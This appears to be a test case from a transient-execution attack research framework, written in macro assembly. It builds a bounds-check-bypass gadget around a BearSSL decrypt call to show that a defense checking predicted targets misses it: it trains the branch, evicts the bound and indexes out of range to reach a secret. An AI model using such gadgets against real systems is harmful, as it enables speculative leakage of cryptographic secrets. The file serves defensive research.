// The application checks an index, reads a number of rounds and calls BearSSL directly. No target is
// predicted, so a check of predicted targets (§5.4 Q2) never sees the way in.
#include "attacks/transient/bearssl.h"

VARIABLE rounds_of_mode, 1
VARIABLE modes, 1

// Decrypts in mode rdi.
FUNCTION serve
        cmp rdi, [modes]
        jae 1f
        LOAD_BYTE edi, rounds_of_mode+rdi
        call DECRYPT
1:      lfence
        ret
END serve

FUNCTION exploit
        push rdi
        xor edi, edi
        ARGUMENTS decoy
        call serve
        lfence
        pop rdi
        add rdi, offset secret
        sub rdi, offset rounds_of_mode
        ARGUMENTS probe
        EVICT modes
        call serve
        mov eax, NO_LINE
        ret
END exploit
